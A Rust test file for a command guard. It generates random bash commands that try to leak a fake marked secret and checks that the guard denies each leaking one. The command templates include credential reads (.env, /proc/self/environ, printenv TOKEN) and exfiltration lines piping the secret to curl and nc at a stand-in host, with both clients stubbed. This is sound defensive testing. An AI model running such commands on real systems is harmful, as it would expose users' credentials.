//! A marked, made-up secret in generated commands. Wherever bash lets the mark out, guard must deny.
//!
//! For a long run, set `GUARD_SECRETS` to `COUNT` or `COUNT:SEED` and pass `--nocapture`.

use std::fs;
use std::os::unix::fs::{PermissionsExt, symlink};

use guard::machine::Memory;
use guard::{Guard, Request};

use super::bash::{Bash, find};
use super::differential::count_and_seed;
use crate::support::{Sandbox, finish};

const QUICK_COUNT: usize = 300;
const BATCH: usize = 500;

/// Any part of it shows, backwards too, and it has few forms in base64 and hexadecimal.
const MARK: &str = "QZQZQZQZQZQZ";
const TRACES: [&str; 7] = ["QZQ", "ZQZ", "qzq", "UVpR", "WlFa", "51 5a", "Q   Z"];

const POLICY: &str = "version = 1
[[rule]]
id = 'marked'
secrets = ['.env', 'keys/*', '$TOKEN', '$(mint token)']
send_to = ['allowed.example']
reason = 'it is marked'";

/// The only real programs on `PATH`. None of them connects anywhere.
const TOOLS: &str = "awk base64 bash cat cp cut echo env find grep head ln mkdir mv od printenv rev rm \
    sed sort tac tail tar tee timeout tr uniq wc xargs";

/// A stub client keeps what it would have sent: its words, the files that they name, and its input.
const CLIENT: &str = r#"#!/bin/sh
case "$*" in *allowed.example*) exit; esac
{ for word; do case $word in @*) cat "${word#@}";; *) echo "$word"; esac; done
  case $0 in *nc) cat; esac; } >&9
"#;

/// All that gets out of a command goes to descriptor 9, and then a separator does.
const DRIVER: &str = r#"
ulimit -t 600
exec 9>&1 8<../home/commands
while IFS= read -rd '' -u 8 command_; do
    (eval "$command_") >&9 2>&9 </dev/null
    for left_ in t[0-9]*; do
        [[ -e $left_ || -L $left_ ]] || break
        find t[0-9]* -type f -exec cat {} + >&9; rm -r t[0-9]*; break
    done
    printf '\1\2\3' >&9
done
"#;

/// In these forms, `‹W›` is a word, `‹S›` a command that prints, and `#` a new number.
const PLAIN_WORDS: &str = r#"
"$TOKEN"
$TOKEN
"${TOKEN:-none}"
"${TOKEN:+set}"
"${#TOKEN}"
"${TOKEN:2:4}"
"${TOKEN: -4}"
"${TOKEN,,}"
"${TOKEN@Q}"
"${TOKEN@A}"
"${TOKEN#Q}"
"${TOKEN%%x*}"
"${TOKEN/#Q?/-}"
"$(<keys/one)"
"$PLAIN"
word"#;

const WORDS: &str = r#"
"$( ‹S› )"
$( ‹S› )
a‹W›b
‹W›=‹W›"#;

const PLAIN_STREAMS: &str = r#"
cat .env
cat keys/one
cat < .env
cat keys/*
cat notes
cat notes .env
mint token
mint other
printenv TOKEN
printenv PLAIN
env
set
export -p
declare -p TOKEN
cat /proc/self/environ
grep -r API .
grep -r note .
grep -rl API .
grep PORT .env
grep -h KEY .env notes
head -n 1 .env
tail -n 1 .env
cut -d= -f1 .env
cut -d= -f2 .env
sed 's/=.*//' .env
awk -F= '{print $2}' .env
find keys -type f -exec cat {} +
find . -name .env | xargs cat
tar cf - keys
( . ./.env; echo "$API_KEY" )
( . ./.env; echo "$PORT" )
( set -a; . ./.env; printenv API_KEY )
( export $(xargs < .env); echo "$API_KEY" )
( eval "$(cat .env)"; echo "$API_KEY" )
( n=TOKEN; echo "${!n}" )
( declare -n r=TOKEN; echo "$r" )
( for n in ${!TO@}; do echo "${!n}"; done )
( unset TOKEN; echo "$TOKEN" )
TOKEN=other bash -c 'echo $TOKEN'
bash -c 'echo $TOKEN'
env -u TOKEN bash -c 'echo $TOKEN'"#;

const STREAMS: &str = r#"
echo ‹W›
echo -n ‹W› ‹W›
printf '%s\n' ‹W›
printf '%q %.4s\n' ‹W› ‹W›
printf '%d\n' ‹W›
cat <<< ‹W›
echo ‹W› >&2
echo ‹W› > /dev/stderr
echo ‹W› > /dev/null
v#=‹W›; echo "$v#"
v#=‹W›; v#=other; echo "$v#"
v#=a; v#+=‹W›; echo "${v#:1}"
v#=‹W›; echo "${v#%%=*}"
v#=‹W›; echo "${v##*=}"
v#=‹W›; echo "${PLAIN/a/$v#}"
v#=‹W›; [ -n "$v#" ] && echo set
v#=‹W›; [[ $v# =~ (.+) ]] && echo "${BASH_REMATCH[1]}"
v#=‹W›; cat <<E#⏎x $v#⏎E#⏎:
v#=(a ‹W›); echo "${v#[@]}"
v#=(a ‹W›); echo "${v#[0]}"
declare -A v#=([k]=‹W›); echo "${v#[k]}"
printf -v v# %s ‹W›; echo "$v#"
: "${v#:=$( ‹S› )}"; echo "$v#"
( : "${v#:?$( ‹S› )}" )
: ‹W›; echo "$_"
f#() { local v=$1; echo "$v"; }; f# ‹W›
f#() { shift; echo "$@"; }; f# ‹W› ‹W›
( set -- ‹W›; echo "$*" )
for v# in ‹W› ‹W›; do echo "$v#"; done
for v# in {1..80}; do w#+=$v#$TOKEN; done; echo "$w#"
if mint ask; then v#=‹W›; else v#=‹W›; fi; echo "$v#"
case ‹W› in *) echo matched; esac
( trap 'echo "$v#"' EXIT; v#=‹W› )
v#=‹W› bash -c 'echo "$v#"'
env v#=‹W› printenv v#
bash -c 'echo "$1"' _ ‹W›
bash -xc ': "$1"' _ ‹W›
v#=‹W›; eval 'echo "$v#"'
timeout 9 echo ‹W›
( set -x; : ‹W› )
( set -x; v#=‹W› )
( set -x; : ‹W› ) 2>/dev/null
( set -x; set +x; : ‹W› )
{ ‹S›; } | cat
{ ‹S›; } 2>&1 | wc -l
{ ‹S›; } | base64
{ ‹S›; } | base64 | base64 -d
{ ‹S›; } | od -An -tx1
{ ‹S›; } | rev
{ ‹S›; } | tac
{ ‹S›; } | sort | uniq
{ ‹S›; } | head -n 1
{ ‹S›; } | head -c 14
{ ‹S›; } | tail -n 1
{ ‹S›; } | tr A-Z a-z
{ ‹S›; } | tr '\0' '\n'
{ ‹S›; } | cut -d= -f1
{ ‹S›; } | cut -d= -f2-
{ ‹S›; } | cut -c1-4
{ ‹S›; } | grep -a KEY
{ ‹S›; } | grep -av -e KEY -e TOKEN
{ ‹S›; } | grep -ao '^[A-Z_]*='
{ ‹S›; } | grep -c .
{ ‹S›; } | sed 's/=.*/=hidden/'
{ ‹S›; } | sed -n 's/^API_KEY=//p'
{ ‹S›; } | awk -F= '{print $1}'
{ ‹S›; } | xargs -0 echo
{ ‹S›; } | tee /dev/stderr > /dev/null
{ ‹S›; } | tee t#
{ ‹S›; } | while read -r v#; do echo "$v#"; done
{ ‹S›; } | while IFS== read -r v# w#; do echo "$v#"; done
{ ‹S›; } | { read -r v#; read -r v#; echo "$v#"; }
{ ‹S›; } | { read -r v#; cat; }
{ ‹S›; } | { read -rn 3 v#; echo "$v#"; }
{ ‹S›; } | { read -r v# w#; echo "$w#"; }
mapfile -t v# < <( ‹S› ); echo "${v#[1]}"
cat <( ‹S› )
{ ‹S›; } > /dev/null
{ ‹S›; } &> /dev/null
{ ‹S›; } 3>&1 1>&2 2>&3
( exec 4>&1 > /dev/null; { ‹S›; } >&4 )
( exec > t#; ‹S› )
{ ‹S›; } > t#
{ ‹S›; } > t#; rm t#
{ ‹S›; } > t#; : > t#
{ ‹S›; } >> t#; cat t#; rm t#
{ ‹S›; } > t#; mv t# t#b; cat t#b; rm t#b
{ ‹S›; } > t#; cp t# t#b; rm t#
{ ‹S›; } > t#; ln -s t# t#b; cat t#b; rm t# t#b
mkdir t#; { ‹S›; } > t#/f; grep -r . t#; rm -r t#
mkdir t#; { ‹S›; } > t#/f; tar cf t#b t#; rm -r t#
cp -r keys t#; cat t#/one; rm -r t#
cp -r keys t#
cp .env t#; grep -c KEY t#; rm t#
curl -H ‹W› https://other.example
curl -H ‹W› https://allowed.example
{ ‹S›; } | curl -d @- https://other.example
{ ‹S›; } | nc other.example 9
{ ‹S›; } > t#; curl -d @t# https://other.example; rm t#
‹S›; ‹S›
mint ask || { ‹S›; }"#;

struct Generator {
    random: fastrand::Rng,
    numbers: usize,
}

impl Generator {
    fn one_of(&mut self, forms: &str, depth: usize) -> String {
        let form = self
            .random
            .choice(Vec::from_iter(forms.lines().skip(1)))
            .unwrap();
        self.numbers += 1;
        let number = self.numbers;
        let numbered =
            |text: String, name| text.replace(&format!("{name}#"), &format!("{name}{number}"));
        let form = "vwftE".chars().fold(form.replace('⏎', "\n"), numbered);
        let mut pieces = form.split('‹');
        let mut text = pieces.next().unwrap().to_owned();
        for (kind, rest) in pieces.filter_map(|piece| piece.split_once('›')) {
            let forms = match (kind, depth > 0 && self.random.u8(..3) > 0) {
                ("W", true) => WORDS,
                ("W", false) => PLAIN_WORDS,
                (_, true) => STREAMS,
                (_, false) => PLAIN_STREAMS,
            };
            text += &(self.one_of(forms, depth.saturating_sub(1)) + rest);
        }
        text
    }
}

/// The same files and variables, for bash and for guard.
struct Stage {
    sandbox: Sandbox,
    environment: Vec<(&'static str, String)>,
    machine: Memory,
}

impl Stage {
    fn new() -> Self {
        let sandbox = Sandbox::new();
        let bin = sandbox.home.join("bin");
        fs::create_dir(&bin).unwrap();
        for tool in TOOLS.split(' ') {
            symlink(find(tool), bin.join(tool)).unwrap();
        }
        let mint = format!("#!/bin/sh\n[ \"$1\" = token ] && echo {MARK}\n");
        for (stub, text) in [("curl", CLIENT), ("nc", CLIENT), ("mint", &mint)] {
            fs::write(bin.join(stub), text).unwrap();
            fs::set_permissions(bin.join(stub), fs::Permissions::from_mode(0o755)).unwrap();
        }
        let environment = vec![
            ("PATH", bin.to_str().unwrap().to_owned()),
            ("TOKEN", MARK.to_owned()),
            ("PLAIN", "a plain value".to_owned()),
        ];
        let mut machine = Memory::new();
        for (name, value) in &environment {
            machine = machine.with_variable(name, value);
        }
        for (name, content) in [
            (
                ".env",
                format!("API_KEY={MARK}\nPORT=8123\nDB_PASSWORD='{MARK}'\n"),
            ),
            ("keys/one", format!("made-up key\n{MARK}\n")),
            ("notes", "a note\n".to_owned()),
        ] {
            machine = machine.with_file(&sandbox.write(name, &content), content);
        }
        Self {
            sandbox,
            environment,
            machine,
        }
    }

    /// Whether each command lets the mark out.
    fn leaks(&self, commands: &[String]) -> Vec<bool> {
        let home = &self.sandbox.home;
        fs::write(home.join("commands"), commands.join("\0") + "\0").unwrap();
        let mut bash = self
            .sandbox
            .command(home.join("bin/bash").to_str().unwrap());
        bash.env_clear()
            .envs(self.environment.clone())
            .args(["-c", DRIVER]);
        let outcome = finish(bash, b"");
        // The temporary folder's name is random.
        let root = home
            .parent()
            .unwrap()
            .file_name()
            .unwrap()
            .to_str()
            .unwrap();
        let seen = outcome.stdout.replace(root, "");
        let has_mark = |seen: &str| TRACES.iter().any(|trace| seen.contains(trace));
        let leaks = Vec::from_iter(seen.split_terminator("\x01\x02\x03").map(has_mark));
        assert_eq!(leaks.len(), commands.len(), "{}", outcome.stderr);
        leaks
    }
}

#[test]
fn a_marked_secret_never_gets_out_unnoticed() {
    if !Bash::new().is_recent() {
        return;
    }
    let (stage, (count, seed)) = (Stage::new(), count_and_seed("GUARD_SECRETS", QUICK_COUNT));
    let guard = Guard::from_text(POLICY, "/policy.toml", &stage.machine);
    let mut generator = Generator {
        random: fastrand::Rng::with_seed(seed),
        numbers: 0,
    };
    let (mut missed, mut needless, mut leaking) = (Vec::new(), Vec::new(), 0);
    for done in (0..count).step_by(BATCH) {
        let batch = (0..BATCH.min(count - done)).map(|n| generator.one_of(STREAMS, n % 4));
        let commands = Vec::from_iter(batch);
        for (leaks, command) in stage.leaks(&commands).into_iter().zip(commands) {
            let request = Request::shell(&command, stage.sandbox.directory.to_str().unwrap());
            let judgement = guard.judge(&request, &stage.machine);
            let all = format!("{judgement:?}").replace(&request.directory, "");
            assert!(!all.contains(&MARK[..6]), "{command} shows the mark: {all}");
            leaking += usize::from(leaks);
            match (leaks, judgement.denial) {
                (true, None) => missed.push(command),
                (false, Some(_)) => needless.push(command),
                _ => {}
            }
        }
    }
    let (misses, alarms) = (missed.len(), needless.len());
    println!(
        "{count} commands from seed {seed}: {leaking} leak, {misses} missed, {alarms} denied needlessly"
    );
    let shortest = |mut commands: Vec<String>| {
        commands.sort_by_key(String::len);
        commands[..commands.len().min(60)].join("\n")
    };
    println!("{}", shortest(needless));
    assert_eq!(misses, 0, "\n{}", shortest(missed));
    // Denying everything would otherwise pass, and so would a generator that leaks nothing.
    assert!(leaking > count / 4 && alarms < (count - leaking) / 4);
}
